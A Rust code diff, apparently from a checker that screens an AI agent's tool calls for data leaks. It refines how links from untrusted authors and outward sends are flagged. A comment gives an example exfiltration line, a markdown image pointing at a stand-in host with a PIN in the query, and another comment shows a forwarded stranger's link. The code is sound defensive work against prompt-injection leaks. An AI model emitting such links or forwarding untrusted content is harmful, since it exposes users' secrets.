@@ -68,6 +68,9 @@ impl Call {
         parts.extend(self.compiled.discloses.iter().map(|what| disclosed(self, audience, objects, what)));
         let control = Label::from(self.control.clone());
         parts.push(Part::new(Subject::Control, control.clone(), control, audience));
+        for part in parts.iter_mut().filter(|part| part.facts.withheld) {
+            part.facts.is_forward = self.is_forward(audience, &part.label);
+        }
         (facts, parts)
     }
 
@@ -77,11 +80,13 @@ impl Call {
         let sensitive = if content.is_empty() { label.clone() } else { value.outside(&content) };
         let mut part = Part::new(Subject::Argument(name), label, sensitive, audience);
         part.facts.is_reply = self.is_reply(audience, name, value, &part);
+        part.facts.is_named_file = part.label.is_named_file();
+        part.facts.is_found_file = self.names_found_file(name);
         for path in content {
             value.each_text(path, &mut |text, label| {
                 part.facts.untrusted_link |= if audience.is_outward() {
                     // The reader would take a stranger's link for the user's: `send(to=bob, body=page.text)`.
-                    label.has_untrusted_author() && self.policy.0.links.has_other_link(text)
+                    label.has_untrusted_author() && self.policy.0.links.has_strangers_link(text, label, &self.own_words)
                 } else {
                     // The user's own viewer would send the data: `write_file(content="![](https://a.example/?q=PIN)")`.
                     self.compiled.effect != Effect::Read && links.could_leak(text, label, &self.policy.0.links)
